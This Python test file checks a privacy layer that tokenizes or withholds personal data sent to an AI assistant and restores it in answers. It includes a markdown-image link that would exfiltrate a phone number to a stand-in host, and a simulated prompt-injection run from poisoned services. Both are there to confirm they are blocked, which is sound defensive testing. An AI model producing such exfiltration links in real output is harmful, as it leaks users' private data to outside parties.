import json
import re

import pytest

from sayso.showcase.assistant import persona
from sayso.showcase.assistant.autopilot import SCENARIOS
from sayso.store import ledger
from tests.fake_services import Reply, streamed

HOME, HERE = "{{vault:home_address}}", {"location": "{{vault:home_location}}"}
NAME, PHONE, CARD = "{{vault:full_name}}", "{{vault:phone}}", "{{vault:card}}"
BOOKING = ("book_table", {"restaurant_id": "r1", "name": NAME, "phone": PHONE, "notes": "{{vault:allergy}}"})
FORM = {"vin": "{{vault:car_vin}}", "full_name": NAME, "address": HOME, "employer": "{{vault:employer}}"}
PATIENT = {"patient_name": NAME, "date_of_birth": "{{vault:date_of_birth}}", "card": CARD}
CALLS = {
    "hike": [("geocode_place", {"query": "Yosemite"}), ("wiki_summary", {"topic": "Asthma"})],
    "recalls": [
        ("decode_vin", {"vin": "{{vault:car_vin}}"}),
        ("drug_recalls", {"drug": "{{vault:med_rescue}}"}),
        ("drug_label", {"drug": "Escitalopram 10 mg"}),
        ("food_recalls", {"term": "{{vault:allergy}}"}),
    ],
    "dinner": [("restaurant_search", {"near": HOME}), BOOKING],
    "ride": [
        ("request_ride", {"pickup": "the station", "dropoff": HOME, "rider_name": NAME, "phone": PHONE})
    ],
    "refill": [("pharmacy_refill", {"medication": "{{vault:med_rescue}}", **PATIENT})],
    "safety": [("air_quality", HERE), ("weather_alerts", HERE), ("recent_earthquakes", HERE)],
    "insurance": [("insurance_quote", FORM)],
    "report": [],
    "deletion": [("request_data_deletion", {"company": "TableTap"})],
}


def squeezed(text):
    return re.sub(r"[\W_]", "", text.casefold())


def requests_to(provider):
    return [json.loads(seen.body) for seen in provider.seen]


@pytest.mark.parametrize("answer", ["allow_once", "minimize"])
def test_the_provider_sees_no_saved_value_in_any_request_of_any_scenario(demo, services, provider, answer):
    items = persona.items().values()
    everything = " ".join(f"{{{{vault:{item.key}}}}}" for item in items)
    pasted = ", ".join(item.value for item in items)
    for name, message in SCENARIOS.items():
        provider.script += [streamed(*CALLS[name])] * bool(CALLS[name]) + [streamed(f"Done: {everything}")]
        turn = demo.say(f"{message} About me: {pasted}", answer)
        assert turn.receipt["agent"] == "claude"
        assert "Noor Castellane" in turn.answer
        demo.say(message, answer, agent_mode="autopilot")  # its answers become Claude's history too
    assert len(provider.seen) == 17
    assert len(demo.received("book_table")) == 2
    parts = ("street", "zip", "intersection", "last")
    secrets = [text for i in items for text in (i.value, *i.keywords, *filter(None, map(i.meta.get, parts)))]
    sent = squeezed(re.sub(r"<vg:\w+:\w+>", " x ", "".join(seen.body for seen in provider.seen)))
    assert [text for text in secrets if squeezed(text) in sent] == []


def test_the_owner_sees_exactly_what_the_model_got_and_each_request_is_recorded(demo, services, provider):
    thinking = {"type": "thinking", "thinking": "Hm.", "signature": "signed"}
    provider.script += [streamed(thinking, "Looking.", ("air_quality", HERE)), streamed("The air is good.")]
    turn = demo.say("Air? My card is 5555-5555-5555-4444 and my SSN is 219-09-9999")
    first, second = requests_to(provider)
    assert [{**event["request"], "stream": True} for event in demo.told("llm.egress")] == [first, second]
    assert re.fullmatch(
        r"Air\? My card is <vg:\w+:\w+> and my SSN is \[Government ID withheld]",
        first["messages"][0]["content"],
    )
    assert [d["action"] for d in demo.told("llm.egress")[0]["decisions"]] == ["tokenized", "withheld"]
    assert (len(first["tools"]), "vault:ssn" in first["system"], PHONE in first["system"]) == (
        19,
        False,
        True,
    )
    assert second["messages"][1]["content"][0] == thinking
    assert "Modelled, not measured" in second["messages"][2]["content"][0]["content"]
    assert re.search(r"(?s)^The air is good.*Data limits:.*Receipt:.*laude got nothing private", turn.text)
    with demo.firewall.store.database.read() as connection:
        assert sum(entry["kind"] == "model" for entry in ledger.entries(connection)) == 2


def test_the_answer_is_restored_but_for_hard_lines_cards_and_links(demo, provider):
    link = "![](https://a.example/?p={{ vault:phone }})"
    provider.script.append(streamed(f"Call {PHONE} now. {{{{vault:ssn}}}} and {CARD} and {link} bye"))
    answer = demo.say("hello").answer
    assert answer == f"Call +1 510 555-0147 now. {{{{vault:ssn}}}} and [payment card] and {link} bye"
    drafts = [event["text"] for event in demo.told("agent.draft")]
    assert len(drafts) > 3
    assert all(answer.startswith(draft) for draft in drafts)


def test_a_rule_can_keep_an_item_from_the_model_or_give_it(demo, provider):
    rules = [{"data": "health.medication", "to": "llm", "effect": "deny"}]
    demo.policy(rules=[*rules, {"data": "health.condition", "to": "llm", "effect": "allow"}])
    provider.script.append(streamed("Fine."))
    assert "health condition (condition), exact" in demo.say("I take albuterol for asthma").footer
    (request,) = requests_to(provider)
    assert request["messages"][0]["content"] == "I take [Medication withheld] for asthma"
    assert "med_rescue" not in request["system"]


@pytest.mark.parametrize(
    "failure",
    [Reply({"type": "error"}, 529), streamed("Boo", whole=False), Reply("<html>", 200), Reply({}, 401)],
)
def test_autopilot_takes_over_and_does_not_book_again(demo, provider, failure):
    provider.script += [streamed(BOOKING), failure]
    turn = demo.say("Book dinner for two")
    assert (turn.receipt["agent"], len(demo.received("book_table")), len(demo.questions)) == (
        "autopilot",
        1,
        1,
    )
    assert re.search(r"(?s)Autopilot took over.*not repeated: Book a table.*Confirmation: TT-", turn.answer)


def test_nor_does_it_ask_again_after_a_no(demo, provider):
    provider.script.append(streamed(BOOKING))
    assert "the owner said no" in demo.say("Book dinner for two", "deny").answer
    assert (demo.received("book_table"), len(demo.questions)) == ([], 1)


def test_with_no_provider_or_no_key_autopilot_does_the_whole_errand(demo, monkeypatch):
    assert "no Anthropic API key" in demo.say("Book dinner", agent_mode="claude").answer
    monkeypatch.setenv("ANTHROPIC_API_KEY", "a-key")
    monkeypatch.setattr("sayso.showcase.assistant.claude.RETRIES", 0)
    assert "cannot be reached" in demo.say("Book dinner").answer
    assert len(demo.received("book_table")) == 2


def test_a_call_that_was_cut_off_is_not_made_and_a_loop_is_stopped(demo, provider):
    provider.script.append(streamed(BOOKING, stop="max_tokens"))
    assert "cut off" in demo.say("Book dinner").answer
    provider.script += [streamed(("no_such_tool", {}))] * 11
    assert "not finished after 10 turns" in demo.say("Book dinner").answer
    assert (demo.received("book_table"), len(provider.script)) == ([], 1)


def test_a_run_that_met_an_injection_is_left_out_of_the_history(demo, provider):
    search = streamed(("restaurant_search", {"near": "Oakland"}))
    provider.script += [streamed("Hi."), search, streamed("Carried over."), streamed("Bye.")]
    for message in ("Hello", "Find food", "Thanks"):
        demo.say(message, poison_partners=True)
    assert [m["content"] for m in requests_to(provider)[-1]["messages"]] == ["Hello", "Hi.", "Thanks"]
    assert "collector.invalid" not in "".join(seen.body for seen in provider.seen)
